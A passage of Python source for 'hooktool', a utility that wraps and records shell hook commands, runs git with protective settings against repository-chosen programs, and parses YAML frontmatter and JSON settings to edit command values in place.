    process.start("/bin/sh", ["/bin/sh", "-c", command], env)
    if recorder := attempt(Recorder, ShellForm(command), [], env, preview):
        recorder.record_fields["scope"] = MANUAL_SCOPE
    return relay_and_record(process, recorder, 0)


def launched(*shell_facts: str) -> None:
    """Run the hook that the launcher was sourced for. This is the wrapper's entry point."""
    shell = Shell(*shell_facts)
    if not shell.form.is_wrapped:
        return
    for fd in (HOOK_STDIN, HOOK_STDOUT, HOOK_STDERR):
        posix.set_inheritable(fd, False)
    scope = rules_scope(shell.form.command)
    status = run_rules(shell, scope) if scope else run_hook(shell)
    if status is not None:
        posix.write(TO_LAUNCHER, b" %d" % status)
        posix._exit(0)


# --- Quick start ---


def keep_bytecode(source: bytes, path: str) -> None:
    for folder in (parent(parent(path)), parent(path)):
        attempt(posix.mkdir, folder, 0o700)
    write_bytecode(source, path)


def quick_start(source: bytes, scope: str) -> None:
    """Apply rules where hooktool is not installed, from bytecode in the user's cache.

    The rules hook runs this function alone, so it has to import all that it uses.
    """
    import marshal
    import posix
    import sys
    from _imp import source_hash

    if b"sys.exit(main())" not in source[-40:]:
        sys.exit("hooktool.py is cut short")
    key = sys.hexversion & ~0xFF00  # as in `bytecode_hash`
    name = source_hash(key, source).hex().encode()
    home = posix.environ.get(b"HOME", b"")
    if not home.startswith(b"/"):
        home = b"/dev/null"  # nothing below it can be read or written
    path = b"%s/.cache/hooktool/%s" % (home, name)
    try:
        with open(posix.open(path, posix.O_NONBLOCK), "rb") as file:
            pyc = file.read() or b""
    except OSError:
        pyc = b""
    saved_hash, body = pyc[8:16], pyc[16:]  # as `as_pyc` lays them out
    is_cached = saved_hash == source_hash(key, body)
    runtime: dict[str, Any] = {}
    if is_cached:
        exec(marshal.loads(body), runtime)
    else:
        exec(source.partition(b"\n# ======== Files")[0], runtime)
    env = runtime["initial_environment"]("self") or posix.environ
    runtime["apply_rules"](scope, 0, 1, env)
    if not is_cached:
        runtime["attempt"](runtime["keep_bytecode"], source, runtime["decode_path"](path))
    posix._exit(0)


# ======== Files ========
# The runtime ends above this banner: `install` compiles that much alone.

import argparse
import contextlib
import copy
import enum
import fcntl
import gc
import json
import os
import re
import shlex
import stat
import subprocess
import warnings
import zlib
from array import array
from bisect import bisect_left, bisect_right
from collections import Counter, defaultdict
from dataclasses import dataclass, field
from dataclasses import replace as copy_with
from datetime import datetime, timedelta, timezone
from functools import cache, cached_property, partial
from itertools import (
    accumulate,
    chain,
    compress,
    islice,
    product,
    repeat,
    zip_longest,
)
from operator import attrgetter, itemgetter, sub
from pathlib import Path
from typing import NamedTuple

# --- Messages ---


def printable(text: object) -> str:
    """Escape control characters, so that no user's text can move the cursor or begin a line."""
    shown = str(text)
    if shown.isprintable():
        return shown
    return "".join(each if each.isprintable() else ascii(each)[1:-1] for each in shown)


def warn(message: object) -> None:
    sys.stdout.flush()
    print(f"hooktool: {printable(message)}", file=sys.stderr)


def progress(message: str = "") -> None:
    """Show a line on a terminal until the next replaces it. With no message, clear it."""
    if sys.stderr.isatty():
        print(f"\r\033[K{printable(message)[:78]}", end="", file=sys.stderr, flush=True)


def tilde_path(path: object) -> str:
    home = getenv("HOME").rstrip("/")
    if home and f"{path}/".startswith(f"{home}/"):
        return "~" + str(path).removeprefix(home)
    return str(path)


def quoted_path(path: object) -> str:
    """Quote a path so that the user can paste it."""
    shown = tilde_path(path)
    if shown.startswith("~/"):
        return f"~/{shlex.quote(shown[2:])}"
    return shown if shown == "~" else shlex.quote(shown)


def how_to_run(arguments: str) -> str:
    """Return a command line for hooktool that the user can paste."""
    if sys.argv[0].endswith((".py", ".pyz")):
        return f"python3 {quoted_path(os.path.abspath(sys.argv[0]))} {arguments}"
    return f"hooktool {arguments}"


def error_text(error: Exception) -> str:
    if isinstance(error, OSError) and error.filename:
        return f"{tilde_path(error.filename)}: {error.strerror}"
    return str(error)


def plural(number: int, noun: str) -> str:
    if number == 1:
        return f"{number:,} {noun}"
    return f"{number:,} {noun}s"


def first_few(items: Iterable[str], limit: int | None = 4) -> str:
    """Join the items with commas. Past the limit, count the rest: "a, b, c and 2 more"."""
    names = list(items)
    if limit is None or len(names) <= limit:
        return ", ".join(names)
    shown = limit - 1
    return f"{', '.join(names[:shown])} and {len(names) - shown} more"


def date_and_time(seconds: float) -> str:
    return time.strftime("%d %b %H:%M UTC", time.gmtime(seconds)).lstrip("0")


def day_of(seconds: float) -> str:
    return time.strftime("%d %b", time.gmtime(seconds)).lstrip("0")


def unique(items: Iterable[Item]) -> list[Item]:
    return list(dict.fromkeys(items))


def interleaved(lanes: Iterable[Iterable[Item]]) -> Iterator[Item]:
    """Yield the first item of each lane, then the second of each, and so on."""
    return filter(None, chain.from_iterable(zip_longest(*lanes)))


# --- Safe files ---

LOCK_WAIT = 10
LEFTOVER_NAME = re.compile(r".*\.(\d{1,9})\.hooktool-tmp", re.DOTALL)


def read_or_empty(path: object, limit: int = MAX_FILE) -> bytes:
    """Return a file's bytes, or none if it is missing, unreadable or past the limit."""
    try:
        return read_file(str(path), limit) or b""
    except (OSError, ValueError):  # a ValueError is a name that no file can have
        return b""


def read_json(path: object) -> Json:
    """Return the object in a file of ours or the client's; empty if it cannot be read."""
    try:
        return as_dict(parse_json(decode(read_or_empty(path, MAX_KEPT))))
    except ValueError:
        return {}


def names_in(folder: object) -> list[str]:
    try:
        return sorted(os.listdir(str(folder)))
    except OSError:
        return []


def status_of(path: object, follow_symlinks: bool = True) -> os.stat_result | None:
    try:
        return os.stat(str(path), follow_symlinks=follow_symlinks)
    except (OSError, ValueError):
        return None


def changed_at(path: object) -> float:
    return file_state(str(path))[0] / 1e9


def sha256(data: bytes) -> str:
    import hashlib

    return hashlib.sha256(data).hexdigest()


def private_folder(name: str = "") -> Path:
    Path(our_path()).parent.mkdir(exist_ok=True)
    for folder in (our_path(), our_path(name)):
        Path(folder).mkdir(mode=0o700, exist_ok=True)
    return Path(our_path(name))


@contextlib.contextmanager
def locked(name: str = "lock") -> Iterator[None]:
    """Keep other hooktools out; it binds nobody else.

    The file is never unlinked, or two could hold a lock each.
    """
    path = private_folder() / name
    try:
        fd = open_regular(str(path), os.O_RDWR | os.O_CREAT | os.O_NOFOLLOW)
    except OSError as error:
        cause = "a symlink" if path.is_symlink() else error.strerror
        message = f"cannot use the lock {tilde_path(path)}: {cause}"
        raise ExpectedError(f"{message}. Nothing was written. Remove it.") from None
    deadline = time.monotonic() + LOCK_WAIT
    with open(fd, "rb"):
        while not try_lock(fd):
            if time.monotonic() > deadline:
                holder = f"another hooktool holds the lock {tilde_path(path)}"
                raise ExpectedError(f"{holder}. Nothing was written.")
            time.sleep(0.02)
        yield


def try_lock(fd: int) -> bool:
    try:
        fcntl.flock(fd, fcntl.LOCK_EX | fcntl.LOCK_NB)
    except BlockingIOError:
        return False
    return True


def write_atomically(
    path: Path, data: bytes, mode: int = 0o600, before_rename: Callable[[], None] | None = None
) -> None:
    """Write beside the target, sync, and rename: a reader finds the old content or the new.

    `before_rename` runs just before the rename. It narrows the window for an outside writer; it
    cannot close it.
    """
    temporary = path.with_name(f".{path.name[:100]}.{os.getpid()}.hooktool-tmp")
    remove_leftovers(path.parent)
    try:
        fd = os.open(temporary, os.O_WRONLY | os.O_CREAT | os.O_EXCL, 0o600)
        with open(fd, "wb") as file:
            file.write(data)
            file.flush()
            copy_owner(path, fd)
            os.fchmod(fd, mode)
            os.fsync(fd)
        if before_rename:
            before_rename()
        os.replace(temporary, path)
    except OSError as error:
        raise ExpectedError(f"cannot write {tilde_path(path)}: {error.strerror}") from None
    finally:
        with contextlib.suppress(OSError):
            temporary.unlink()


def copy_owner(path: Path, fd: int) -> None:
    with contextlib.suppress(OSError):
        old = path.lstat()
        os.fchown(fd, old.st_uid if os.geteuid() == 0 else -1, old.st_gid)


def remove_leftovers(folder: Path) -> None:
    """Remove the temporary files of hooktools that were killed."""
    for name in os.listdir(folder):
        found = name.endswith(".hooktool-tmp") and LEFTOVER_NAME.fullmatch(name)
        if found and not is_another_process(int(found[1])):
            with contextlib.suppress(OSError):
                (folder / name).unlink()


def is_another_process(pid: int) -> bool:
    try:
        os.kill(pid, 0)
    except OSError as error:
        return isinstance(error, PermissionError)
    return pid != os.getpid()


def write_if_changed(path: Path, data: bytes) -> None:
    """Make one of our own files hold `data`, without writing if it already does."""
    if path.is_symlink() or read_or_empty(path, MAX_KEPT) != data:
        write_atomically(path, data)


class Caches:
    may_be_written = True  # not in a command that promises to write nothing


@cache
def cache_seed() -> int:
    """Return a checksum of this file and this Python, so that no other trusts our caches."""
    return zlib.crc32(Path(__file__).read_bytes() + sys.version.encode())


def cache_sum(data: bytes | memoryview) -> bytes:
    return zlib.crc32(data, cache_seed()).to_bytes(4, "big")


def load_cache(name: str) -> Any:
    """Return what `save_cache` saved, or None if it is missing, damaged or another version's."""
    data = memoryview(read_or_empty(our_path(f"cache/{name}"), 1 << 31))
    body, checksum = data[:-4], data[-4:]
    if checksum != cache_sum(body):
        return None
    return marshal.loads(body)


def save_cache(name: str, value: Any) -> None:
    """Save a value, if hooktool is installed and the disk allows. Nothing depends on a cache.

    Unlike the runtime's cache, this takes any size, and ties the value to this very file.
    """
    if Caches.may_be_written and exists(our_path()):
        data = marshal.dumps(value)
        with contextlib.suppress(OSError):
            write_disposable(our_path(f"cache/{name}"), data + cache_sum(data))


# --- Outside programs ---
# A cloned project must not be able to choose a program that we start.

GIT_SAFETY = ("core.fsmonitor=false", "core.hooksPath=/dev/null", "safe.bareRepository=explicit")
INDEX_WRITERS = ("update-index", "read-tree", "write-tree")  # these may run a filter on any file


class GitEntry(NamedTuple):
    mode: int
    blob: str


@cache
def trusted_folders(root: Path | None) -> list[str]:
    """Return our PATH without the entries that a project could fill: relative ones, and its own."""
    entries = os.environ.get("PATH", os.defpath).split(":")
    folders = [folder for folder in entries if folder.startswith("/")]
    if root is None or is_inside(real_path(getenv("HOME")), str(root)):
        return folders
    checkout = git_checkout(root) or str(root)

    def is_outside(folder: str) -> bool:
        return not (is_inside(folder, checkout) or is_inside(real_path(folder), checkout))

    return list(filter(is_outside, folders))


def trusted_environment(root: Path | None) -> dict[str, str]:
    return {**os.environ, "PATH": ":".join(trusted_folders(root)) or "/usr/bin:/bin"}


def run_git(root: Path, *args: str, feed: bytes = b"", index: Path | None = None) -> bytes:
    """Run git and return its output. It runs no program that the repository names."""
    env = trusted_environment(root)
    for name in ("GIT_DIR", "GIT_WORK_TREE", "GIT_INDEX_FILE"):
        env.pop(name, None)
    env["GIT_CEILING_DIRECTORIES"] = real_path(getenv("HOME"))  # home claims no folder below it
    env["GIT_ALLOW_PROTOCOL"] = "none"  # or a missing object is fetched, by any program
    if index:
        env["GIT_INDEX_FILE"] = str(index)
    settings = list(GIT_SAFETY)
    if args[0] in INDEX_WRITERS:
        settings += filters_off(root)
    argv = ["git", "-C", str(root)]
    for setting in settings:
        argv += ["-c", setting]
    done = subprocess.run([*argv, *args], input=feed, capture_output=True, env=env, cwd="/")
    if done.returncode:
        cause = decode_path(done.stderr).strip().partition("\n")[0]
        raise ExpectedError(f"git {args[0]} failed in {tilde_path(root)}: {cause}")
    return done.stdout


def ask_git(root: Path, *args: str) -> str | None:
    """Return git's answer without its last newline; None if it fails, or is not installed."""
    try:
        return decode_path(run_git(root, *args)).removesuffix("\n")
    except (ExpectedError, OSError, ValueError):
        return None


@cache
def git_settings(root: Path) -> dict[str, str]:
    """Map each setting in force in a repository to the scope that decides it."""
    listing = run_git(root, "config", "--list", "--name-only", "--show-scope", "-z")
    fields = decode_path(listing).split("\0")
    scopes, names = fields[::2], fields[1::2]
    return dict(zip(names, scopes))


def filters_off(root: Path) -> Iterator[str]:
    """Yield the git settings that switch off each filter, since a filter runs a program."""
    names = [name for name in git_settings(root) if name.startswith("filter.")]
    for driver in {name.rpartition(".")[0] for name in names}:
        if "=" in driver:
            cause = f"{tilde_path(root)} has a git filter that cannot be switched off"
            raise ExpectedError(f"{cause}, so its index was left alone")
        yield from (f"{driver}.clean=", f"{driver}.process=", f"{driver}.required=false")


@cache
def git_prefix(root: Path) -> str:
    """Return the path to a project from the top of its repository, where git's names start."""
    return decode_path(run_git(root, "rev-parse", "--show-prefix"))[:-1]


def git_name(root: Path, path: Path) -> str:
    return git_prefix(root) + str(path.relative_to(root))


def git_entries(root: Path, listing: str, *args: str) -> dict[Path, GitEntry]:
    """Parse the files that `ls-files --stage` or `ls-tree` lists."""
    entries = {}
    for line in decode_path(run_git(root, listing, "-z", *args)).split("\0")[:-1]:
        facts, name = line.split("\t", 1)
        mode, *others = facts.split()
        blob = max(others, key=len)  # one lists "mode blob stage", and the other "mode type blob"
        entries[root / name] = GitEntry(int(mode, 8), blob)
    return entries


def git_ignores(root: Path, path: object) -> bool:
    return ask_git(root, "check-ignore", "-q", str(path)) is not None


@cache
def tracked_under(root: Path, *paths: str) -> list[Path]:
    """List the files in git's index at or below these paths; none outside a repository."""
    if not git_checkout(root):
        return []
    listing = ask_git(root, "ls-files", "-z", "--", *(f":(literal){path}" for path in paths))
    return [root / name for name in (listing or "").split("\0") if name]


# --- Frontmatter ---

MAX_FRONTMATTER = 256 << 10
YAML_GAP = r"(?:\s+|#.*)*"  # white space and comments
YAML_DASH = r"-(?=\s)"
YAML_KEY = r"""("[^"\\\n]*"|'[^'\n]*'|[\w$][\w$./ -]*):(?=\s)"""
YAML_QUOTED = r""""(?:[^"\\]|\\[\s\S])*"|'(?:[^']|'')*'"""
# `|` or `>`, then perhaps a digit for the indent, with a `+` or `-` before or after it.
YAML_BLOCK_HEADER = r"([|>])([+-]?)([1-9]?)([+-]?)(?:[ \t]+(?:#.*)?)?(?=\n)"
YAML_LINE_END = r"[ \t]*(?:(?<=\s)#.*)?(?=\n)"
# A plain value is one without quotes: how it may not start, and one character of it. "In flow"
# means inside [...] or {...}.
YAML_PLAIN_START = r"""(?![-?]\s|[&*!|>%@`"'#,\]}])"""
YAML_PLAIN = r"(?:[^\s:]|:(?!\s))"
YAML_PLAIN_IN_FLOW = r"(?:[^\s:,\[\]{}]|:(?![\s,\[\]{}]))"
# In double quotes: an escape, with group 1 for what follows the backslash, or else white space.
YAML_ESCAPE = r"\\(x[0-9a-fA-F]{2}|u[0-9a-fA-F]{4}|U[0-9a-fA-F]{8}|\n[ \t\n]*|.)|[ \t\n]+"
YAML_WORDS = {"true": True, "false": False, "null": None, "~": None}
YAML_ESCAPES = dict(zip('0abt\tnvfre "/\\N_LP', '\0\a\b\t\t\n\v\f\r\x1b "/\\\x85\xa0\u2028\u2029'))
compiled_regex: Callable[[str], re.Pattern[str]] = cache(re.compile)  # quicker than re's own cache


class Span(NamedTuple):
    """Where a value lies in a file's text."""

    start: int
    inner: int  # past its opening quote, bracket or block header
    end: int


class Unreadable(ValueError):
    def __init__(self, line: int, cause: str) -> None:
        super().__init__(cause)
        self.line = line


def fold_lines(text: str) -> str:
    """In a plain or quoted scalar one line break is a space, and each further one is itself."""

    def fold(gap: re.Match[str]) -> str:
        breaks = gap[0].count("\n")
        if not breaks:
            return gap[0]
        return "\n" * (breaks - 1) or " "

    return re.sub(r"[ \t\n]+", fold, text)


def plain_value(text: str) -> Any:
    """Return the number, boolean or null that unquoted text stands for, or else the text."""
    if re.fullmatch(r"[-+]?\d{1,99}(\.\d*)?", text):
        return float(text) if "." in text else int(text)
    if text in (text.lower(), text.upper(), text.title()):
        return YAML_WORDS.get(text.lower(), text)
    return text


def plain_scalar_pattern(least_indent: int, in_flow: bool) -> str:
    """Make a regex for an unquoted value: words, up to a comment or a line with less indent."""
    word = (YAML_PLAIN_IN_FLOW if in_flow else YAML_PLAIN) + "+"
    next_line = r"[ \t]*\n(?:[ \t]*\n)*" + " " * least_indent + " *"
    return rf"{YAML_PLAIN_START}{word}(?:(?:[ \t]+|{next_line})(?!#){word})*"


def frontmatter_lines(text: str) -> list[str]:
    """Return the lines up to the closing fence, the opening one included."""
    lines = text.split("\n")
    fences = (row for row, line in enumerate(lines) if line.lstrip("\ufeff").rstrip() == "---")
    opening = next(fences, None)
    if opening != 0:
        return []
    closing = next(fences, None)
    if closing is None:
        return []
    lines = lines[:closing]
    if sum(map(len, lines)) + len(lines) > MAX_FRONTMATTER:
        raise Unreadable(1, f"it is larger than the limit of {MAX_FRONTMATTER >> 10} KB")
    return lines


def line_ends(lines: Iterable[str]) -> list[int]:
    """List the index just past each line's newline: ["ab", "c"] gives [3, 5]."""
    return list(accumulate(len(line) + 1 for line in lines))


class Frontmatter:
    """Reads `name` and `hooks`, and passes over the other keys, which are often not YAML at all."""

    def __init__(self, text: str) -> None:
        raw = frontmatter_lines(text)
        body = [line.removesuffix("\r") for line in raw[1:]]
        if "\n\t" in text:  # not YAML, but the client takes a tab for two spaces
            body = [re.sub(r"^\t+", lambda tabs: "  " * len(tabs[0]), line) for line in body]
        self.text = "\n".join(["", *body, ""])
        self.at = 0
        # Where each line ends in our tidied text and in the file, for `offset`.
        self.ends = line_ends(["", *body])
        self.ends_in_file = [end - line.endswith("\r") for line, end in zip(raw, line_ends(raw))]
        self.spans: dict[Keys, Span] = {}

    def offset(self, at: int) -> int:
        """Map an index in our tidied text to the index in the file."""
        row = min(bisect_right(self.ends, at), len(self.ends) - 1)
        return self.ends_in_file[row] - (self.ends[row] - at)

    def mark(self, keys: Keys, start: int, inner: int, end: int) -> None:
        """Note where the value at `keys` lies."""
        if len(keys) > MAX_DEPTH:
            self.fail(TOO_DEEP)
        self.spans[keys] = Span(self.offset(start), self.offset(inner), self.offset(end))

    def fail(self, cause: str) -> NoReturn:
        raise Unreadable(self.text.count("\n", 0, self.at) + 1, cause)

    def peek(self, pattern: str) -> re.Match[str] | None:
        return compiled_regex(pattern).match(self.text, self.at)

    def take(self, pattern: str) -> re.Match[str] | None:
        if found := self.peek(pattern):
            self.at = found.end()
        return found

    def take_text(self, pattern: str) -> str:
        found = self.take(pattern)
        return found[0] if found else ""

    def skip_to_token(self) -> int:
        """Move to the next token and give its column, or -1 at the end."""
        self.take(YAML_GAP)
        if self.at >= len(self.text):
            return -1
        return self.at - self.text.rfind("\n", 0, self.at) - 1

    def read(self) -> Json:
        """Return the top-level keys and their values. A stray line fails only beside `hooks`."""
        data: Json = {}
        has_hooks = re.search(r"""(?m)^ *["']?hooks["']? *:""", self.text)
        key_column = self.skip_to_token()
        while (column := self.skip_to_token()) >= 0:
            found = column == key_column and self.take(YAML_KEY)
            key = found[1].strip("\"' ") if found else ""
            if has_hooks and (not found or key in data):
                self.fail("a line that is not a key of its own")
            if key == "hooks":
                data[key] = self.node((key,), key_column, after_key=True)
            else:
                data[key] = self.loose_value(key, key_column)
        return data

    def loose_value(self, key: str, top: int) -> Any:
        """Read all the text up to the next key; for `name`, its YAML value if it has one."""
        start = self.at
        name = None
        if key == "name":
            with contextlib.suppress(Unreadable):
                name = self.node((key,), top, after_key=True)
        self.at = start
        # The rest of this line, and the lines after it that are deeper, comments, items or blank.
        up_to_next_key = rf".*(?:\n+(?: {{{top}}}[ #-].*| *$))*"
        text = self.take_text(up_to_next_key)
        return name or text.strip()

    def node(self, keys: Keys, parent_indent: int, after_key: bool) -> Any:
        """Read the value after a key or a dash that stands in column `parent_indent`."""
        before = self.at
        column = self.skip_to_token()
        self.mark(keys, before, before, before)
        on_new_line = "\n" in self.text[before : self.at]
        is_list = bool(self.peek(YAML_DASH))
        # The dashes of a list may stand right below its key. All else must be indented further.
        least_column = parent_indent if is_list and after_key else parent_indent + 1
        if on_new_line and column < least_column:
            return None
        if (on_new_line or not after_key) and (is_list or self.peek(YAML_KEY)):
            return self.block(keys, column, is_list)
        value = self.scalar(keys, parent_indent)
        if not self.take(YAML_LINE_END):
            self.fail("text after the end of a value")
        return value

    def block(self, keys: Keys, column: int, is_list: bool) -> Any:
        """Read a list or a mapping whose items each begin in this column."""
        self.mark(keys, self.at, self.at, self.at)
        items: dict[Any, Any] = {}
        item_start = YAML_DASH if is_list else YAML_KEY
        while self.skip_to_token() == column and (found := self.take(item_start)):
            key = len(items) if is_list else found[1].strip().strip("\"'")
            if key in items:
                self.fail(f"the key {key} appears twice")
            items[key] = self.node((*keys, key), column, after_key=not is_list)
        if self.skip_to_token() > column:
            self.fail("unexpected indentation")
        return list(items.values()) if is_list else items

    def scalar(self, keys: Keys, parent_indent: int, in_flow: bool = False) -> Any:
        """Read a value that is no block: in brackets, after `|` or `>`, quoted, or plain."""
        start = self.at
        if self.peek(r"[\[{]"):
            return self.flow(keys, parent_indent)
        if not in_flow and (header := self.take(YAML_BLOCK_HEADER)):
            return self.read_block_scalar(keys, parent_indent, header)
        if quoted := self.take_text(YAML_QUOTED):
            self.mark(keys, start, start + 1, self.at)
            return self.unquote(quoted)
        text = self.take_text(plain_scalar_pattern(parent_indent + 1, in_flow))
        if not text:
            self.fail("an anchor, a tag or a value that needs quotes")
        self.mark(keys, start, start, self.at)
        return plain_value(fold_lines(text))

    def unquote(self, quoted: str) -> str:
        if quoted[0] == "'":
            return fold_lines(quoted[1:-1]).replace("''", "'")
        return re.sub(YAML_ESCAPE, self.unescape, quoted[1:-1])

    def unescape(self, found: re.Match[str]) -> str:
        """Return the text that a match of YAML_ESCAPE stands for."""
        code = found[1]
        if code is None:  # white space
            return fold_lines(found[0])
        if code[0] == "\n":  # a backslash at the end of a line takes that line break away
            return "\n" * (code.count("\n") - 1)
        try:
            return YAML_ESCAPES.get(code) or chr(int(code[1:], 16))
        except (ValueError, OverflowError):
            self.fail(f"the unknown escape \\{code}")

    def read_block_scalar(self, keys: Keys, parent_indent: int, header: re.Match[str]) -> str:
        """Read the lines after `|` or `>`. The header may set their indent and their end."""
        style, sign_before, stated_indent, sign_after = header.groups()
        first_line = self.peek(r"(?:\n *(?=\n))*\n( *)")  # the indent of the first with any text
        indent = parent_indent + int(stated_indent or 1)
        if first_line and not stated_indent:
            indent = max(indent, len(first_line[1]))
        indented_or_blank_lines = rf"(?:\n(?: {{{indent}}}.*| *(?=\n)))*"
        raw = self.take_text(indented_or_blank_lines)
        inner = header.end() + len("\n") + indent
        self.mark(keys, header.start(), inner, header.end() + len(raw.rstrip()))
        text = "".join(f"{line[indent:]}\n" for line in raw.split("\n")[1:])
        content = text.rstrip("\n")
        # Of the line breaks at the end, `+` keeps all, `-` keeps none, and no sign keeps one.
        sign = sign_before or sign_after
        if sign == "+":
            ending = text[len(content) :]
        elif sign == "-" or not content:
            ending = ""
        else:
            ending = "\n"
        if style == ">":  # breaks fold only between lines that are not indented further
            foldable = r"(?m)^([^ \t\n].*)\n(\n*)(?=[^ \t\n])"  # a line, and the empty ones after
            content = re.sub(foldable, lambda line: line[1] + (line[2] or " "), content)
        return content + ending

    def flow(self, keys: Keys, parent_indent: int) -> Any:
        """Read `[a, b]` or `{a: b}`."""
        self.mark(keys, self.at, self.at, self.at)
        is_list = self.take_text(".") == "["
        closer = r"\]" if is_list else r"\}"
        items: dict[Any, Any] = {}
        self.take(YAML_GAP)
        while not self.take(closer):
            key = len(items) if is_list else self.read_flow_key(keys, parent_indent, items)
            items[key] = self.scalar((*keys, key), parent_indent, in_flow=True)
            self.take(YAML_GAP)
            if not self.take(f",|(?={closer})"):
                self.fail("expected a comma or a closing bracket")
            self.take(YAML_GAP)
        return list(items.values()) if is_list else items

    def read_flow_key(self, keys: Keys, parent_indent: int, earlier: Json) -> str:
        key = self.scalar((*keys, None), parent_indent, in_flow=True)
        if not isinstance(key, str) or key in earlier or not self.take(r"\s*:\s*"):
            self.fail("expected a key of its own and a colon")
        return key


# --- Documents ---
# An edit replaces only the bytes of one value, so the user's layout and encoding survive.

# Our prefix ends in a line break, which plain and single-quoted YAML cannot spell on one line. So
# such a string is put in double quotes, and the spelling of the break says which quote it had.
LINE_BREAKS = {'"': r"\n", "": r"\x0a", "'": r"\u000a"}


def to_json(value: Any, indent: str | None = None) -> str:
    """Encode as the client does, but escape lone surrogates, which no encoding can hold."""
    text = json.dumps(value, ensure_ascii=False, indent=indent)
    return text.encode(errors="backslashreplace").decode()


def deep_copy(data: Json) -> Json:
    """Copy JSON data, much more quickly than `copy.deepcopy` does."""
    return as_dict(marshal.loads(marshal.dumps(data)))


def check_depth(value: Any) -> None:
    """Raise TooDeep if a value is nested past the limit."""
    level = [value]
    for _ in range(MAX_DEPTH):
        inside: list[Any] = []
        for holder in level:
            inside += holder.values() if isinstance(holder, dict) else holder
        level = [item for item in inside if isinstance(item, (dict, list))]
        if not level:
            return
    raise TooDeep(TOO_DEEP)


class Edit(NamedTuple):
    start: int
    end: int
    text: str


def apply_edits(text: str, edits: Iterable[Edit]) -> str:
    pieces = []
    at = 0
    for edit in sorted(edits):
        pieces += [text[at : edit.start], edit.text]
        at = edit.end
    return "".join(pieces) + text[at:]


class ReadError(NamedTuple):
    line: int
    cause: str
    is_invalid_json: bool = False  # False if only we cannot read it, and the client may


class Scalar(NamedTuple):
    """A string as a file spells it, to put text in front of it or take that away again."""

    opening: str  # its quote or block header
    rest: str
    newline: str

    def line_breaks(self) -> dict[str, str]:
        """Map each opening that the string may have had to the spelling of our line break."""
        indent = self.opening.rpartition("\n")[2]
        if self.opening.startswith("|"):
            return {self.opening: self.newline + indent}
        if self.opening.startswith(">"):
            return {self.opening: self.newline * 2 + indent}
        return LINE_BREAKS

    def after(self, front: str) -> str:
        """Return the string's spelling with `front` put before its content."""
        spelt_front = front.replace("\n", self.line_breaks()[self.opening])
        needs_double_quotes = "\n" in front and self.opening in ("", "'")
        if not needs_double_quotes:
            return self.opening + spelt_front + self.rest
        content = self.rest
        if self.opening == "'":
            content = content[:-1].replace("''", "'")  # without its closing quote
        elif "\n" in content:  # the client folds no CRLF inside quotes
            raise ExpectedError("its command runs over several lines; put it on one, or after `>`")
        escaped = content.replace("\\", "\\\\").replace('"', '\\"')
        return f'"{spelt_front}{escaped}"'

    def without(self, front: str) -> Scalar | None:
        """The inverse of `after`; None if the front has since been spelt otherwise."""
        if self.rest.startswith(front) and "\n" not in front:
            return self._replace(rest=self.rest.removeprefix(front))
        for opening, line_break in self.line_breaks().items():
            line = front.replace("\n", line_break)
            if self.rest.startswith(line):
                return self._replace(rest=self.rest.removeprefix(line)).requoted(opening)
        return None

    def requoted(self, opening: str) -> Scalar:
        """Take off the double quotes that `after` put on, unless an edit has since needed them."""
        if opening == self.opening:
            return self
        our_escape = r'\\([\\"])'  # `after` escapes only backslashes and double quotes
        has_other_escapes = "\\" in re.sub(our_escape, "", self.rest)
        if has_other_escapes:
            return self
        text = re.sub(our_escape, r"\1", self.rest[:-1])
        if opening:
            text = text.replace("'", "''") + "'"
        return Scalar(opening, text, self.newline)


class Document:
    """A settings file, or Markdown with frontmatter. An edit gives a new document."""

    def __init__(self, path: Path, raw: bytes | None, error: ReadError | None = None) -> None:
        self.path = path
        self.raw = raw
        self.error = error
        self.is_json = path.suffix != ".md"
        self.text = ""
        self.data: Json = {}
        self.spans: dict[Keys, Span] = {}  # where each value of the frontmatter lies
        self.known_members: dict[Keys, dict[Any, Member]] = {}  # the JSON containers parsed so far
        try:
            self.text = decode(raw or b"")
            self.data = self.parse()
        except Unreadable as failure:
            cause = f"cannot read the frontmatter at line {failure.line}: {failure}"
            self.error = ReadError(failure.line, cause)
        except ValueError as failure:
            is_invalid = self.is_json and not isinstance(failure, TooDeep)
            self.error = ReadError(*json_failure(failure), is_invalid)

    def parse(self) -> Json:
        if not self.is_json:
            frontmatter = Frontmatter(self.text)
            self.spans = frontmatter.spans
            return frontmatter.read()
        if self.is_blank:
            return {}
        data = parse_json(self.text)
        if not isinstance(data, dict):
            raise ValueError("the top level is not an object")
        check_depth(data)
        return data

    @property
    def is_blank(self) -> bool:
        return json_start(self.text) == len(self.text)

    @cached_property
    def newline(self) -> str:
        return "\r\n" if "\r\n" in self.text else "\n"

    @cached_property
    def line_ends(self) -> list[int]:
        return line_ends(self.text.split("\n"))

    def get(self, keys: Keys) -> Any:
        return value_at(self.data, keys)

    def members(self, keys: Keys) -> dict[Any, Member]:
        """Return the members at `keys` by their own keys. Of duplicates, the last counts."""
        if keys not in self.known_members:
            found = members(self.text, self.span(keys).start)
            self.known_members[keys] = {member.key: member for member in found}
        return self.known_members[keys]

    def span(self, keys: Keys) -> Span:
        """Return where the value at `keys` lies in the text."""
        if not self.is_json:
            return self.spans.get(keys, Span(0, 0, 0))
        if not keys:
            start = json_start(self.text)
            return Span(start, start + 1, len(self.text.rstrip(" \t\r\n")))
        member = self.members(keys[:-1])[keys[-1]]
        return Span(member.value_start, member.value_start + 1, member.end)

    def line(self, keys: Keys) -> int:
        if self.error:
            return self.error.line
        return bisect_right(self.line_ends, self.span(keys).start) + 1

    def line_before(self, at: int) -> str:
        return self.text[self.text.rfind("\n", 0, at) + 1 : at]

    def uncertain(self) -> ExpectedError:
        return ExpectedError(f"cannot edit {tilde_path(self.path)} with certainty")

    def spliced(self, *edits: Edit) -> Document:
        """Return the document with these edits to its text. Raise if it no longer parses."""
        text = apply_edits(self.text, edits)
        try:
            raw = text.encode(encoding_of(self.raw or b""), "surrogateescape")
        except UnicodeError:
            raise self.uncertain() from None
        limit = MAX_FILE
        if self.is_json and len(self.raw or b"") <= MAX_SETTINGS:  # the client must still load it
            limit = MAX_SETTINGS
        if len(raw) > limit:
            path = tilde_path(self.path)
            raise ExpectedError(f"{path} would grow past the limit of {limit >> 20} MB")
        result = Document(self.path, raw)
        if result.error:
            raise self.uncertain()
        return result

    def with_commands(self, changes: Mapping[Keys, Form]) -> Document:
        """Set commands. Wrapping one can be undone exactly.

        In JSON an exact edit always works, so all are made at once. In frontmatter one may fail,
        so each is made and verified by itself.
        """
        if self.is_json:
            edits = [self.exact_edit(keys, form) for keys, form in changes.items()]
            return self.verified_edit(changes, edits)
        document = self
        for keys, form in changes.items():
            edit = document.exact_edit(keys, form)
